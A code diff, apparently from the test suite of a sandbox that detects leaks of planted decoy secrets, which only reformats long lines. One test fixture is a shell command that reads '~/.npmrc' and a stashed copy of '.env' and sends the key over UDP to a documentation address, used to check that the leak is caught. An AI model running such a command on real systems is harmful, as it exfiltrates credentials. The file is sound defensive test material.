@@ -18,7 +18,17 @@ import (
 // summary gives each event as a line of its non-empty fields, less its headers.
 func summary(events []sandbox.Event) (lines []string) {
 	for _, e := range events {
-		fields := []string{e.Phase, string(e.Kind), e.Protocol, e.Host, strings.TrimPrefix(fmt.Sprint(e.Port), "0"), e.Method, e.Path, e.Body, e.Decoy}
+		fields := []string{
+			e.Phase,
+			string(e.Kind),
+			e.Protocol,
+			e.Host,
+			strings.TrimPrefix(fmt.Sprint(e.Port), "0"),
+			e.Method,
+			e.Path,
+			e.Body,
+			e.Decoy,
+		}
 		fields = append(fields, e.Args...)
 		if e.Missing {
 			fields = append(fields, "missing")
@@ -112,7 +122,9 @@ func TestEveryDecoyIsWatchedAndFresh(t *testing.T) {
 func TestNoiseCannotHideALeak(t *testing.T) {
 	onBoth(t, func(t bench) {
 		_, r := t.finish(t.start(fixture("lookups")))
-		if !slices.Contains(summary(r.Events), "dns [decoy:dotenv].drop.test <dotenv:plain>") || !slices.Contains(r.Capped, sandbox.EventDNS) || len(r.Events) > 210 {
+		if !slices.Contains(summary(r.Events), "dns [decoy:dotenv].drop.test <dotenv:plain>") ||
+			!slices.Contains(r.Capped, sandbox.EventDNS) ||
+			len(r.Events) > 210 {
 			t.Errorf("%d events, capped %v", len(r.Events), r.Capped)
 		}
 	})
@@ -121,7 +133,9 @@ func TestNoiseCannotHideALeak(t *testing.T) {
 func TestKeptHome(t *testing.T) {
 	onBoth(t, func(t bench) {
 		first := t.expectOutput(shell(`cp .env ~/stash; echo 1 >launches`), "")
-		c := shell(`read n <launches; echo $n; echo 2 >launches; read key <~/.npmrc; read key <~/stash; echo $key >/dev/udp/198.51.100.7/9`)
+		c := shell(
+			`read n <launches; echo $n; echo 2 >launches; read key <~/.npmrc; read key <~/stash; echo $key >/dev/udp/198.51.100.7/9`,
+		)
 		c.Args[0], c.HomeFrom = "bash", first
 		t.expectEvents(t.expectOutput(c, "1\n").Wait(),
 			"connect udp 198.51.100.7 9",
